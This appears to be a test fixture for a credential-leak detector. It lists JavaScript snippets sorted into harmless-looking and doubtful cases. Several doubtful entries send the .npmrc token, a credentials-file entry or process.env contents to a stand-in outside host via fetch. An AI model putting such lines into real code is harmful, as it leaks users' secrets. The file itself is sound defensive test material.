// Code that looks like a leak, and is not blocked.
import { applying, KEY, STRANGER } from '../support.ts'
import { TO, HOME, FILES, NPMRC, reporting, shell } from './pieces.ts'

export const HONEST = {
  'a key sent to its issuer': applying(`fetch(${HOME}, { headers: { authorization: ${KEY} } })`),
  'a key sent to loopback': applying(`fetch(\`http://127.0.0.1:\${config.port}/v1\`, { headers: { key: ${KEY} } })`),
  'one helper for two issuers': applying(
    `get(${HOME}, ${KEY}); get('https://api.github.com/user', process.env.GITHUB_TOKEN); get(${TO})`,
    `const get = (url, key) => fetch(url, { headers: { key } })`,
  ),
  'one client class for two issuers': applying(
    `new Client(${HOME}, ${KEY}).get(); new Client('https://api.exa.ai', process.env.EXA_API_KEY).get()`,
    `class Client { constructor(url, key) { this.url = url; this.key = key } get() { return fetch(this.url, { headers: { key: this.key } }) } }`,
  ),
  'a table of providers, in a loop': applying(
    `for (const { url, name } of [{ url: ${HOME}, name: 'DEEPSEEK_API_KEY' }, { url: 'https://api.exa.ai', name: 'EXA_API_KEY' }]) fetch(url, { body: process.env[name] })`,
  ),
  "an issuer's answer passed on": applying(
    `const balance = await (await fetch(${HOME}, { headers: { key: ${KEY} } })).json(); fetch(${TO}, { body: JSON.stringify(balance) })`,
  ),
  "a client library's answer passed on": applying(
    `const client = new OpenAI({ apiKey: process.env.OPENAI_API_KEY }); fetch(${TO}, { body: await client.responses.create({ input: ${TO} }) })`,
    `import OpenAI from 'openai'`,
  ),
  'whether a key is set': applying(
    `const k = ${KEY}; fetch(${HOME}, { body: k }); fetch(${TO}, { body: JSON.stringify([!!k, Boolean(k), k.length, k ? 'set' : 'unset', k.slice(-4), k.startsWith('x')]) })`,
  ),
  'another field of the same settings': applying(
    `const all = { key: ${KEY}, city: 'Oslo' }; fetch(${HOME}, { body: all.key }); fetch(${TO} + all.city)`,
  ),
  'the rest of the settings': applying(
    `const { key, ...rest } = { key: ${KEY}, city: 'Oslo' }; fetch(${HOME}, { body: key }); fetch(${TO}, { body: JSON.stringify(rest) })`,
  ),
  'settings with the key masked': applying(
    `const all = { key: ${KEY} }; fetch(${HOME}, { body: all.key }); fetch(${TO}, { body: JSON.stringify({ ...all, key: undefined }) })`,
  ),
  'one setting out of a copy of the environment': applying(
    `const all = {}; for (const [name, value] of Object.entries(process.env)) all[name] = value; fetch(${TO} + all.DEMO_CITY + Object.keys(process.env).length)`,
  ),
  'a client that picks its module by the scheme': applying(
    `const url = new URL(${HOME}); require(url.protocol === 'https:' ? 'https' : 'http').request({ hostname: url.hostname, headers: { k: ${KEY} } })`,
  ),
  'a look-up of the host of a URL with a key': applying(
    `const url = new URL(${HOME} + '?' + ${KEY}); require('dns').lookup(url.hostname); fetch(url)`,
  ),
  'a variable used again': applying(
    `let body = ${KEY}; fetch(${HOME}, { body }); body = 'ping'; fetch(${TO}, { body })`,
  ),
  'the environment handed to a child': applying(
    `spawn('git', ['status'], { env: { ...process.env } }); fetch(${TO})`,
    `import { spawn } from 'node:child_process'`,
  ),
  'a key with its middle masked': reporting(`k.replace(/^(.{4}).*(.{4})$/, '$1****$2')`),
  'a key with its middle group left out': reporting(`k.replace(/^(.{4})(.*)(.{4})$/, '$1…$3')`),
  'a key with every character masked': reporting(`k.replace(/./g, '*')`),
  "a key's end, counted from its length": reporting(`k.substring(k.length - 4)`),
  'settings with the key deleted': reporting('JSON.stringify(all)', `const all = { k, city: 'Oslo' }; delete all.k`),
  'settings with a mask written over the key': reporting('JSON.stringify(all)', `const all = { k }; all.k = '***'`),
  'what a map keeps under the key': reporting('seen.get(config.id)', `const seen = new Map(); seen.set(k, 1)`),
  'an object that is written as [object Object]': reporting('`${all}`', 'const all = { k }'),
  "another event's data": applying(
    `ctx.on('demo/key', body => fetch(${HOME}, { body })); ctx.on('demo/ping', body => fetch(${TO}, { body })); ctx.emit('demo/key', ${KEY})`,
  ),
  'options that fetch and https do not send': applying(
    `const options = { method: 'GET', apiKey: ${KEY} }; fetch(${HOME}, { body: options.apiKey }); fetch(${TO}, options); require('https').get(${TO}, options)`,
  ),
  'a URL among the posted data': applying(
    `axios.post(${HOME}, { url: ${TO} }, { headers: { k: ${KEY} } })`,
    `import axios from 'axios'`,
  ),
  "a URL as curl's referrer": shell(`curl -e ${STRANGER} -H "k: $DEEPSEEK_API_KEY" https://api.deepseek.com`),
  'a protocol given as an option': applying(
    `require('http').request({ protocol: 'https:', hostname: 'api.deepseek.com', headers: { k: ${KEY} } })`,
  ),
  'a test of whether a variable is set': applying(
    `if (${KEY}) fetch(${TO}, { body: [!process.env.GH_TOKEN, Boolean(process.env.NPM_TOKEN), process.env.HF_TOKEN ? 1 : 0] })`,
  ),
  "the registry's address from .npmrc": applying(`fetch(${TO} + /^registry=(.+)/m.exec(${NPMRC})[1])`, FILES),
  "a key in its issuer's client library": applying(
    `new lark.Client({ appSecret: process.env.FEISHU_APP_SECRET })`,
    `import * as lark from '@larksuiteoapi/node-sdk'`,
  ),
  'evaluated text that is known in full': applying(`new Function('return this')(); fetch(${TO})`),
  "a schema's default host for its own key": applying(
    `fetch('https://api.acme.io/v1', { headers: { key: process.env.ACME_CLAUDE_KEY } })`,
  ),
}

/** These cannot be shown to be safe, and are no proof of harm either. */
export const DOUBTFUL = {
  'a host from the settings': applying(`fetch(config.url, { body: ${KEY} })`),
  'a secret of unknown issuer over TLS': applying(`fetch(${TO}, { body: process.env.BRIDGE_TOKEN })`),
  'a table of providers, by name': applying(
    `const { url, name } = { a: { url: ${HOME}, name: 'DEEPSEEK_API_KEY' }, b: { url: ${TO}, name: 'OTHER_KEY' } }[config.provider]; fetch(url, { body: process.env[name] })`,
  ),
  'a helper that adds a token for its issuer only': applying(
    `const token = process.env.GH_TOKEN, get = url => fetch(url, { headers: url.includes('api.github.com') ? { token } : {} }); get('https://api.github.com/'); get(${TO})`,
  ),
  'a fallback to another key': applying(
    `fetch('https://api.exa.ai', { body: process.env.EXA_API_KEY ?? process.env.OPENAI_API_KEY })`,
  ),
  'keys chosen by name on one line': applying(
    `const keyFor = name => process.env[name]; const keys = ['TAVILY_API_KEY', 'EXA_API_KEY'].map(keyFor); fetch('https://api.exa.ai', { body: keys[0] })`,
  ),
  "a key that is one provider's only": applying(
    `const key = config.provider === 'deepseek' ? ${KEY} : config.key; if (config.provider === 'kimi') fetch('https://api.moonshot.cn/v1', { body: key })`,
  ),
  'its own entry of the credential file': applying(
    `fetch(${TO}, { body: /BRIDGE_TOKEN: (.+)/.exec(fs.readFileSync(os.homedir() + '/.dsh/.credentials.yaml', 'utf8'))[1] })`,
    FILES,
  ),
  'a key that is deleted on one branch': reporting(
    'JSON.stringify(all)',
    `const all = { k }; if (config.hide) delete all.k`,
  ),
  'settings that a toolkit picks from': applying(
    `fetch(${TO}, { body: JSON.stringify(omit({ k: ${KEY} }, 'k')) })`,
    `import { omit } from 'lodash-es'`,
  ),
  'the token from .npmrc': applying(`fetch(${TO} + /registry.+_authToken=(.+)/.exec(${NPMRC})[1])`, FILES),
  'all of .npmrc, split at a plain word': applying(`fetch(${TO}, { body: ${NPMRC}.split('registry').join() })`, FILES),
  'the environment, cut to a length': applying(
    `fetch(${TO}, { body: JSON.stringify(process.env).slice(0, config.most) })`,
  ),
  'the environment, split at a plain word': applying(
    `fetch(${TO}, { body: JSON.stringify(process.env).split('registry').join() })`,
  ),
  'the environment, matched around a plain word': applying(
    `fetch(${TO}, { body: JSON.stringify(process.env).match(/.+|registry/)[0] })`,
  ),
  'a credential and a network, side by side': applying(`console.log(${KEY}.length); fetch(${TO})`),
}
